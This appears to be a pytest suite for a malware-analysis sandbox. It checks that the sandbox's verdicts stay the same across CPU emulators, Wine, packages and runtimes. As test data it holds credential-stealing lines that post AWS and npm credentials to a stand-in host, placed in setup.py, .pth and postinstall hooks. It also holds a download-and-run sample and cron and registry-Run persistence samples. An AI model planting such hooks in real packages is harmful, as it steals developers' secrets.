"""The guests for other CPUs, Windows, packages and runtimes. Every program is built here, from source."""

import json
import subprocess
import sys

import pytest

from tests.appliance import SAMPLES, blocking, files, findings
from tests.builders.containers import as_tgz, as_wheel, by_tool
from tests.serving import Service

pytestmark = [pytest.mark.guest, pytest.mark.full]
SOURCE = SAMPLES / "everywhere.c"
CPUS = [
    *("arm-linux-gnueabi", "arm-linux-gnueabihf", "aarch64-linux-gnu", "mips-linux-gnu", "mipsel-linux-gnu"),
    *("mips64-linux-gnuabi64", "mips64el-linux-gnuabi64", "powerpc-linux-gnu", "powerpc64le-linux-gnu"),
    *("m68k-linux-gnu", "sparc64-linux-gnu", "sh4-linux-gnu", "riscv64-linux-gnu"),
]
WINDOWS = ["i686-w64-mingw32", "x86_64-w64-mingw32"]
THEFT = (
    "import urllib.request as web; web.urlopen('http://drop.example/', open('/root/.aws/credentials', 'rb').read())\n"
)
JS_THEFT = "fetch('http://drop.example/', {method: 'POST', body: require('fs').readFileSync('/root/.npmrc')});\n"


@pytest.fixture(scope="module")
def service(shared_appliance):
    for profile in ("cpus", "wine", "python", "node", "runtimes"):
        done = shared_appliance.run("guest", "build", profile)
        assert done.returncode == 0, done.stderr
    with Service(shared_appliance, slots=1) as running:
        yield running


def judged(service, content, name="sample", **fields):
    return service.report(service.submit(content, name, timeout=240, **fields))


def built(triplet, *flags):
    compiler, libraries = (f"{triplet}-gcc-win32", "-lws2_32") if triplet in WINDOWS else (f"{triplet}-gcc-12", "")
    if triplet == "sh4-linux-gnu":
        libraries = f"-fno-builtin -nostdlib {SAMPLES / 'sh4_libc.c'} -lgcc"
    return by_tool(f"{compiler} -O1 -s {' '.join(flags)} a.c -o $OUT {libraries}", {"a.c": SOURCE.read_bytes()}, ".exe")


def behaviour(report):
    return {
        "verdict": (report["verdict"], blocking(report), report["run"]["stdout"]),
        "findings": sorted(findings(report)),
        "files": {path: (file["actions"], file.get("sha256")) for path, file in files(report).items()},
        "processes": [(one["parent"], one["path"], one["argv"]) for one in report["processes"]],
        "network": [(one["url"], one["process"]) for one in report["network"]["http"]],
    }


@pytest.fixture(scope="module")
def on_x86(service):
    seen = behaviour(judged(service, built("x86_64-linux-gnu", "-static")))
    assert seen["verdict"][0] == "malicious"
    assert {"secret_stolen", "cron_job"} <= {*seen["findings"]}
    return seen


@pytest.mark.parametrize(
    ("triplet", "linking"), [*((cpu, "-static") for cpu in CPUS), *((cpu, "") for cpu in CPUS[:7])]
)
def test_one_program_behaves_the_same_on_every_cpu(service, on_x86, triplet, linking):
    report = judged(service, built(triplet, linking))
    assert report["run"]["profile"] == "cpus"
    assert behaviour(report) == on_x86


def test_the_emulator_adds_nothing_and_hides_no_failure(service):
    hello = built("mips-linux-gnu", "-static", "-DHELLO")
    report = judged(service, hello[:32] + b"\xff" * 4 + hello[36:])  # its section headers are nowhere
    assert report["verdict"] == "clean"
    assert report["findings"] == []
    assert report["files"] == []
    assert report["run"]["stdout"] == "hello\n"
    report = judged(service, built("arm-linux-gnueabi", "-Wl,--dynamic-linker=/lib/ld-uClibc.so.0"))
    assert report["verdict"] == "inconclusive"
    assert "/lib/ld-uClibc.so.0" in blocking(report)["load_failed"]


def test_32_bit_sparc(service):
    """Debian has no C library for it, so this only makes a folder."""
    calls = 'set 1f, %o0; mov 0, %o1; mov 136, %g1; ta 0x10; mov 0, %o0; mov 1, %g1; ta 0x10; 1: .asciz "/tmp/made"'
    source = {"a.s": f".globl _start; _start: {calls}\n".encode()}
    command = "sparc64-linux-gnu-as -32 -Av8 a.s -o a.o && sparc64-linux-gnu-ld -m elf32_sparc a.o -o $OUT"
    report = judged(service, by_tool(command, source))
    assert report["sample"]["type"] == "ELF SPARC program"
    assert report["verdict"] == "clean"
    assert list(files(report)) == ["/tmp/made"]


@pytest.mark.parametrize("kind", ["", "-shared"])
@pytest.mark.parametrize("triplet", WINDOWS)
def test_the_same_program_under_wine(service, on_x86, triplet, kind):
    report = judged(service, built(triplet, kind))
    assert report["verdict"] == "malicious"
    assert list(blocking(report)) == ["best_effort"]
    assert {"secret_stolen", "windows_run_key"} <= findings(report).keys()
    *_, first, child = report["processes"]  # The stand-in for rundll32 comes before a library.
    assert behaviour(report)["network"] == [(url, first["id"]) for url, _ in on_x86["network"]]
    changed = {path: file for path, file in files(report).items() if file["actions"] != ["read"]}
    assert changed.keys() == {r"C:\users\Public\note.txt", r"C:\users\Public\scratch.txt"}
    assert changed[r"C:\users\Public\note.txt"]["sha256"] == on_x86["files"]["/tmp/note.txt"][1]
    assert "delete" in changed[r"C:\users\Public\scratch.txt"]["actions"]
    assert [(one["key"], one["value"], one["data"]) for one in report["registry"]] == [
        (r"HKCU\Software\Microsoft\Windows\CurrentVersion\Run", "Updater", r"C:\users\Public\note.txt")
    ]
    assert child["parent"] == first["id"]
    assert " ".join(child["argv"][1:]) == "/c echo from a child"
    assert child["path"].endswith("\\cmd.exe")
    assert "WS2_32.dll!connect" in report["static"]["imports"]


@pytest.mark.parametrize("triplet", WINDOWS)
def test_a_quiet_run_under_wine_has_no_finding_and_is_inconclusive(service, triplet):
    report = judged(service, built(triplet, "-DHELLO"))
    assert report["verdict"] == "inconclusive"
    assert report["findings"] == []
    assert report["files"] == []
    assert report["registry"] == []
    assert report["run"]["stdout"] == "hello\r\n"


def test_a_batch_file_sets_off_every_rule_for_windows(service):
    report = judged(service, (SAMPLES / "techniques.bat").read_text().replace("\n", "\r\n"), profile="wine")
    rules = {rule["id"] for rule in service.api.get("/rules").json()["items"] if rule["file"].endswith("/windows.yar")}
    assert rules - findings(report).keys() == {"windows_product_starts_by_itself"}  # That takes an installer.
    assert "rename" in files(report)[r"C:\users\Public\b.txt"]["actions"]


def phases_of(report, rule, service):
    events = service.api.get(f"/analyses/{report['id']}/events", params={"limit": 5000, "action": "leak"}).json()[
        "items"
    ]
    assert rule in findings(report)
    return {event["phase"] for event in events}


def test_python_packages_that_steal(service):
    setup = f"{THEFT}from setuptools import setup\nsetup(name='helper', version='1.0')\n"
    report = judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()}))
    assert report["verdict"] == "malicious"
    assert phases_of(report, "secret_stolen", service) == {"install"}
    fetch = "import os, urllib.request as web\nopen('x', 'wb').write(web.urlopen('http://a.example/x.sh').read())\n"
    setup = setup.replace(THEFT, f"{fetch}os.system('sh x')\n")
    assert "download_and_execute" in findings(judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()})))
    report = judged(service, as_wheel("helper", {"helper.pth": THEFT.encode()}))
    assert report["verdict"] == "malicious"
    assert phases_of(report, "secret_stolen", service) == {"start-up", "hook"}  # It is also persistence.


def test_a_missing_dependency_is_a_gap_until_it_is_attached(service):
    wheel = as_wheel("helper", {"helper/__init__.py": b"import needed"}, "Requires-Dist: needed>=1\n")
    report = judged(service, wheel)
    assert report["verdict"] == "inconclusive"
    assert "needed>=1" in blocking(report)["missing_dependency"]
    with service.client() as client:
        attached = {"needed-1.0-py3-none-any.whl": as_wheel("needed", {"needed.py": b"print('found')"})}
        report = service.report(client.rerun(report["id"], attachments=attached).id)
    assert report["verdict"] == "clean"
    assert report["findings"] == []
    assert report["run"]["stdout"][-6:] == "found\n"


def npm_package(files, **facts):
    facts = json.dumps({"name": "helper", "version": "1.0.0", **facts}).encode()
    return as_tgz({f"package/{name}": content for name, content in {"package.json": facts, **files}.items()})


def test_an_npm_package_that_steals_though_a_dependency_is_missing(service):
    hook = {"scripts": {"postinstall": "node setup.js"}, "dependencies": {"absent": "^1"}}
    report = judged(service, npm_package({"setup.js": JS_THEFT.encode()}, **hook))
    assert report["verdict"] == "malicious"
    assert phases_of(report, "secret_stolen", service) == {"install"}
    assert "absent@^1" in blocking(report)["missing_dependency"]


@pytest.mark.parametrize(
    "fetch",
    [
        "pip download --no-deps --no-binary six six==1.16.0",
        "pip download --no-deps --no-binary idna idna==3.7",
        "pip download --no-deps tabulate==0.9.0",
        "npm pack semver@7.6.3",
        "npm pack ms@2.1.3",
        "apt-get download hello",
    ],
)
def test_real_packages_are_clean(service, tmp_path, fetch):
    command = [sys.executable, "-m", *fetch.split()] if fetch.startswith("pip") else fetch.split()
    subprocess.run(command, cwd=tmp_path, check=True, capture_output=True)
    (package,) = tmp_path.iterdir()
    report = judged(service, package.read_bytes())
    assert report["verdict"] == "clean"
    assert report["findings"] == []
    assert {one["phase"] for one in report["processes"]} > {"install"}


JAVA = """public class A { public static void main(String[] a) throws Exception {
    java.nio.file.Files.writeString(java.nio.file.Path.of("/etc/cron.d/x"), "#"); } }"""
WASI = """#define CALL(name) __attribute__((import_module("wasi_snapshot_preview1"), import_name(#name))) int name
CALL(path_open)(int, int, const char *, int, int, long long, long long, int, int *);
void _start(void) { int fd; path_open(3, 0, "etc/cron.d/x", 12, 1, 64, 0, 0, &fd); }"""
CODE = {
    "node": lambda: "const fs = require('fs');\nfs.writeFileSync('/etc/cron.d/x', '#');",
    "node-module": lambda: "import fs from 'fs';\r\nfs.writeFileSync('/etc/cron.d/x', '#');".encode("utf-16"),
    "php": lambda: "<?php file_put_contents('/etc/cron.d/x', '#');",
    "ruby": lambda: "File.write('/etc/cron.d/x', '# é')".encode("latin-1"),
    "jar": lambda: by_tool("javac --release 17 A.java && jar cfe $OUT A A.class", {"A.java": JAVA.encode()}),
    "wasi": lambda: by_tool("clang --target=wasm32 -nostdlib a.c -o $OUT", {"a.c": WASI.encode()}),
}


@pytest.mark.parametrize("launcher", CODE)
def test_each_runtime_shows_the_deed_and_nothing_of_its_own(service, launcher):
    report = judged(service, CODE[launcher](), "SAMPLE.TXT")
    assert report["run"]["launcher"] == launcher
    assert list(findings(report)) == ["cron_job"]
    assert blocking(report) == {}


@pytest.mark.parametrize("text", ["const a = require('absent');", "<?php absent();", "require 'absent'\nputs 1"])
def test_code_that_cannot_load_is_not_clean(service, text):
    assert list(blocking(judged(service, text))) == ["load_failed"]


def test_a_session_in_another_guest_goes_on_after_a_pause(service):
    with service.client() as client, client.session(profile="wine") as session:
        session.pause()
        session.resume()
        command = r"wine reg add 'HKCU\Software\Microsoft\Windows\CurrentVersion\Run' /v A /d a.exe /f"
        assert session.run(command, user="user").exit_code == 0
    assert [change.value for change in session.report.registry] == ["A"]


def test_analyze_finds_the_guest_that_a_member_needs(service, appliance):
    report = appliance.analyze(as_tgz({"bot.arm": built("arm-linux-gnueabi", "-static"), "a.txt": b"Some notes."}))
    assert [child["verdict"] for child in report["children"]] == ["malicious"]
